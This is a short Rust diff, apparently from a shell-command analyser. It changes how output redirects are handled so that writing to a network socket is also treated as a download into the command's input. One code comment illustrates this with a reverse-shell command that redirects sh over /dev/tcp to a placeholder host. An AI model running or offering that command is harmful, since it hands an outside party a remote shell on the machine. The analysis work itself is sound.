@@ -184,7 +184,14 @@ impl Walk<'_> {
                 }
             }
             &Redirect::Output { ref to, stdout, append } => {
-                files.extend(self.expand(to).into_iter().map(|file| Sink { file, stdout, append }));
+                for file in self.expand(to) {
+                    // A connection goes both ways, as in `sh >& /dev/tcp/host/80 0>&1`.
+                    self.begin(">");
+                    if self.socket(&file) && self.input.is_none() {
+                        self.input = Some(Rc::new(self.download()));
+                    }
+                    files.push(Sink { file, stdout, append });
+                }
             }
         }
     }
